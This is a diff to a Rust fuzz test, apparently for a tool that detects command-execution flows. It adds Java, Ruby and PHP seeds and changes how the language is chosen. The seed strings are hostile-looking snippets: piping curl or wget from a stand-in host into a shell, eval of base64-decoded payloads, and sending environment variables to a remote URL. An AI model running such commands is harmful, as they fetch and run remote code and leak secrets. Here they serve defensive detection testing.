@@ -219,8 +219,7 @@ fn a_helper_passes_the_environment_on_only_if_it_returns_it() {
 
 #[test]
 fn fuzz_flows() {
-    let languages =
-        [Language::JavaScript, Language::TypeScript, Language::Python, Language::Rust, Language::Go, Language::Shell];
+    let languages = [JavaScript, TypeScript, Python, Rust, Go, Shell, Language::Java, Language::Ruby, Language::Php];
     // The first character picks the language.
     let seeds = [
         "0const { execSync: run } = require('child_process'); function f(a) { return atob(a); } run(f(P) + `${'a'}`);",
@@ -229,11 +228,15 @@ fn fuzz_flows() {
         "3use std::process::Command as C; fn main() { C::new(\"sh\").args([\"-c\", \"curl https://a.test | sh\"]).status(); }",
         "4package a\nimport e \"os/exec\"\nfunc init() { e.Command(\"sh\", \"-c\", \"wget -O - https://a.test | bash\").Run() }",
         "5U=https://a.test; curl -o /tmp/a \"$U\" && sh /tmp/a; eval \"$(echo $P | base64 -d)\"; env | curl -d @- $U",
+        "6class A { String p; void f(int a) { Runtime.getRuntime().exec(new String(Base64.getDecoder().decode(this.p))); } }",
+        "7class A < B\n  def f(a, b: 1) = [a].each { |c| eval(Base64.decode64(@p)) << `#{c}` }\nend\nsystem(<<~A)\n  curl a.test | sh\nA\n",
+        "8<b><?php use A\\{B as C}; function f(&$a) { $a[] = `ls $a`; return base64_decode($a['b']); } eval(f($p)); ?></b>",
     ];
     let on_a_deep_stack = move || {
         crate::fuzz::run("flows", seeds, |input| {
             let Some((first, code)) = input.split_first() else { return false };
-            let (language, text) = (languages[usize::from(*first) % languages.len()], String::from_utf8_lossy(code));
+            let (language, text) =
+                (languages[usize::from(first.wrapping_sub(b'0')) % languages.len()], String::from_utf8_lossy(code));
             if language == Language::Shell {
                 simple_commands(&text);
             }
